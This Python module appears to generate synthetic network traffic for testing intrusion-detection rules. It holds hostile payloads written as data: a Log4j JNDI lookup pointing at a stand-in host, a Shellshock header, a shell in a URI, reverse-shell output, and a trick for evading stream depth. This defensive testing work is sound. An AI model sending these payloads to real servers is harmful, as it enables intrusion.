"""The planted attacks. Each sets off an ET Open rule that has no threshold, and one of small.rules."""

import random
from collections.abc import Callable
from dataclasses import dataclass

from scapy.layers.dns import DNS, DNSQR

from .encrypted import tls_download
from .sessions import Message, Session, tcp_session, udp_session

# Past the stock stream depth of 1 MiB.
LATE_BYTES = 1_200_000
LATE_SECONDS = 20
POWERSHELL = b"Windows PowerShell\r\nCopyright (C) Microsoft Corporation. All rights reserved.\r\n"
ID_OUTPUT = b"uid=33(www-data) gid=33(www-data) groups=33(www-data)\n"
SERVICES = b"SERVICE_NAME: Spooler\r\n  TYPE : 110\r\n  SERVICE_EXIT_CODE : 0\r\n"
PROGRAM_HEADER = b"MZ".ljust(60, b"\0") + b"\x80\0\0\0".ljust(68, b"\0") + b"PE\0\0".ljust(4000, b"\0")


@dataclass(frozen=True)
class Attack:
    name: str
    et_open_sid: int
    small_sid: int
    session: Callable[[random.Random], Session]
    inbound: bool = False  # the client is outside, and the server inside
    late: bool = False


def _http(
    path: str, agent: str = "Mozilla/5.0", host: str = "www.example.com", body: bytes = b"ok"
) -> Session:
    request = f"GET {path} HTTP/1.1\r\nHost: {host}\r\nUser-Agent: {agent}\r\nAccept: */*\r\n\r\n"
    head = f"HTTP/1.1 200 OK\r\nContent-Length: {len(body)}\r\n\r\n"
    return tcp_session(80, [(True, request.encode()), (False, head.encode() + body)])


def _dns(name: str) -> Session:
    question = [DNSQR(qname=name)]
    answer = DNS(id=1, qr=1, rcode=3, qd=question)
    return udp_session(53, [(True, bytes(DNS(id=1, qd=question))), (False, bytes(answer))])


def _shell(output: bytes) -> Session:
    return tcp_session(4444, [(True, output), (False, b"exit\n")])


def _late(rng: random.Random, port: int, to_server: bool, output: bytes) -> Session:
    """A long listing in clear text, and then the output, in a packet of its own."""
    listing = b"".join(b"%s.dat\n" % rng.randbytes(20).hex().encode() for _ in range(LATE_BYTES // 45))
    commands = not to_server
    messages: list[Message] = [
        (commands, b"ls\n"),
        (to_server, listing),
        (commands, b"\n"),
        (to_server, output),
    ]
    return tcp_session(port, messages, LATE_SECONDS)


ATTACKS = (
    Attack("http-log4j", 2034647, 1000101, lambda _: _http("/", "${jndi:ldap://a.example/a}"), inbound=True),
    Attack("http-shell-in-uri", 2011465, 1000102, lambda _: _http("/cgi-bin/run?/bin/sh"), inbound=True),
    Attack("http-shellshock", 2019232, 1000103, lambda _: _http("/", "() { :;}; bash -c id"), inbound=True),
    Attack("http-program-by-address", 2016141, 1000104, lambda _: _http("/a.exe", host="198.51.100.7")),
    Attack("http-program-in-body", 2018959, 1000105, lambda _: _http("/update", body=PROGRAM_HEADER)),
    Attack("dns-bad-domain", 2060836, 1000106, lambda _: _dns("www.noritter.com")),
    Attack("dns-rare-tld", 2014169, 1000107, lambda _: _dns("planted.example.su")),
    Attack("tls-bad-name", 2060842, 1000108, lambda rng: tls_download(rng, "www.noritter.com", 20_000)),
    Attack("tcp-reverse-shell", 2020084, 1000109, lambda _: _shell(POWERSHELL)),
    Attack("udp-tftp-backdoor", 2009245, 1000110, lambda _: udp_session(
        69, [(True, b"\0\1a.tcl\0octet\0"), (False, b"\0\3\0\1# TclShell\n"), (True, b"\0\4\0\1")]
    )),
    Attack("late-id-output", 2019284, 1000111, lambda rng: _late(rng, 8022, False, ID_OUTPUT), True, True),
    Attack("late-service-list", 2020088, 1000112, lambda rng: _late(rng, 4445, True, SERVICES), late=True),
)  # fmt: skip
